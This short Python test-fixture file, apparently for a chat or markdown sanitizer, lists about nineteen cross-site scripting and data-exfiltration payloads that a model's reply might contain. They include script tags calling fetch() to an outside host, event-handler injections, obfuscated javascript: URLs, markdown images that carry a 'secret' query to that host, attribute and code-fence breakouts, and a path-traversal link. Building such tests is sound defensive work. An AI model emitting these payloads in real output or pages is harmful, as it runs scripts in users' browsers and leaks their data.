"""What a model might write to run a script, or to make a browser call `outside`."""


def replies(outside):
    script = f"window.ran = true; fetch('{outside}/script')"
    bare = outside.removeprefix("http:")
    return [
        f"<script>{script}</script>",
        f'<img src="{outside}/tag.png" onerror="{script}">',
        f'<svg onload="{script}"><image href="{outside}/svg.png"/></svg>',
        f'<iframe src="{outside}/frame"></iframe><object data="{outside}/object"></object>',
        f'<link rel="preconnect" href="{outside}"><meta http-equiv="refresh" content="0;url={outside}">',
        f'<style>@import "{outside}/style.css"; body {{ background: url({outside}/back.png) }}</style>',
        f'<base href="{outside}/"><form action="{outside}"><input autofocus onfocus="{script}"></form>',
        f'<video poster="{outside}/poster.png"><source src="{outside}/clip.mp4"></video>',
        f"![secret]({outside}/markdown.png?secret=1) ![bare]({bare}/bare.png) ![back](/\\{bare[2:]}/b.png)",
        f"![by reference][r]\n\n[r]: {outside}/reference.png",
        f"![like an asset]({outside}/assets/{'0' * 32}.png) ![climbing](/assets/../admin/status)",
        f"[![inner]({outside}/inner.png)]({outside}/outer) <{outside}/auto> {outside}/plain",
        "[a](javascript:window.ran=true) [b](JaVaScRiPt&#58;window.ran=true) [c](data:text/html,x)",
        "![d](data:image/svg+xml;base64,PHN2Zy8+) <javascript:window.ran=true>",
        f'[quote]({outside}/"onmouseover="window.ran=true \'" onclick="window.ran=true\')',
        f'![" onerror="window.ran=true](/assets/{"0" * 32}.png)',
        f'```html" onclick="window.ran=true\n</code></pre><script>{script}</script>\n```',
        f"```html\n</span></code></pre><img src={outside}/code.png>\n```",
        f"| <img src={outside}/cell.png> |\n|:-:|\n| `</code><script>{script}</script>` |",
    ]
